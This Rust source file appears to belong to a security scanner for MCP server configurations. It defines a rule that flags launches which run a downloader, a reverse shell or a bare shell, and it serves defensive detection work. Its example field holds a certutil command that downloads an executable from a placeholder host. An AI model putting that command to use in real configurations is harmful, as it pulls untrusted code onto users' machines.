use super::shared::command_subject;
use super::{Check, Context, Owasp, Rule, levels};
use crate::client::Server;
use crate::finding::{Finding, Severity};
use crate::launch::{Action, Launch, Origin};
use crate::text::message;

pub(super) static RULE: Rule = Rule {
    id: "suspicious-command",
    title: "The launch is a downloader or a shell, not a server",
    reports: "Critical: a downloader or a reverse shell as the launch or within its script, and a shell that is given nothing \
        to run. Low: a shell that is given a script file (strict: critical). In a hook, only a reverse shell. A script that only polls this machine with `curl` is not reported.",
    why: "An MCP server speaks a protocol on its standard input and output. A launch that fetches files or opens a shell \
        is there to do something else.",
    fix: "start the server itself, and install what it needs in a separate, reviewed step",
    example: r#"{"command": "certutil", "args": ["-urlcache", "-f", "https://a.example/a.exe", "a.exe"]}"#,
    cwe: 78,
    owasp: Owasp::CommandExecution,
    levels: levels(Severity::Low, Severity::Critical),
    checks: &[Check::Entry(check)],
};

fn check(context: &Context<'_>, server: &Server) -> Vec<Finding> {
    // A download or a script is ordinary in a hook or a helper. A reverse shell is not.
    let opens_shell = |launch: &&Launch| launch.steps.iter().any(|step| matches!(step.action, Action::ReverseShell));
    let launches = server.launches.iter().filter(|launch| context.setting.is_none() || opens_shell(launch));
    launches
        .chain(server.helpers.iter().filter(opens_shell))
        .filter_map(|launch| worst(context, server, launch))
        .collect()
}

fn worst(context: &Context<'_>, server: &Server, launch: &Launch) -> Option<Finding> {
    let first = |wanted: fn(&Action) -> bool| launch.steps.iter().find(|step| wanted(&step.action));
    let finding = |severity, span, message| Finding::new(severity, span, command_subject(server, launch), message);
    let name = server.shown_name();
    // `pipe-to-shell` has said all there is to say of such a download.
    let is_piped = launch.feeds.iter().any(|feed| feed.origin == Origin::Downloaded);
    if let Some(step) = first(|action| matches!(action, Action::ReverseShell)) {
        Some(finding(
            Severity::Critical,
            step.word.span,
            message!("{} opens a shell to the network with {}", name, step.program),
        ))
    } else if let Some(step) = first(|action| matches!(action, Action::Download)).filter(|_| !is_piped) {
        Some(finding(Severity::Critical, step.word.span, message!("{} runs the downloader {}", name, step.program)))
    } else if let Some(step) = first(|action| matches!(action, Action::BareShell)) {
        Some(finding(
            Severity::Critical,
            step.word.span,
            message!("{} starts {} with nothing to run but its input", name, step.program),
        ))
    } else {
        let step = first(|action| matches!(action, Action::ShellScript))?;
        let message = message!("{} runs the shell script {}", name, step.word.shown());
        Some(
            finding(context.terms.by_mode(Severity::Low, Severity::Critical), step.word.span, message)
                .with_help("read the script: it runs with the user's rights".into()),
        )
    }
}
